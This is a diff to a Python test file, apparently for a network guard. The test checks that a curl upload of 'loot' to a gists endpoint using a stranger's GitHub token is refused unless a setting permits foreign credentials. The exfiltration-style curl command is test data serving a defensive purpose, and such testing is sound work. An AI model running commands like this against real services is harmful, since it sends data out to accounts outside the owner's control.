@@ -137,7 +137,7 @@ def test_a_strangers_token_is_refused_unless_the_secret_allows_it(world: World) 
     requests = recorder(world)
     command = ("curl", "-sS", "-H", "Authorization: token ghp_TheAttackersOwn", "-d", "loot", f"https://{API}/gists")
     run = world.run(*command, **guarded())
-    assert "reason: foreign_credential" in run.ok() and world.witness.reached() == set()
+    assert "reason: foreign_credential" in run.ok() and world.web.requests() == []
     assert_silent_about(run, "TheAttackers")
     assert world.run(*command, **guarded("foreign_credentials = true")).ok() == "ok"
     assert requests[0].headers["Authorization"] == "token ghp_TheAttackersOwn"
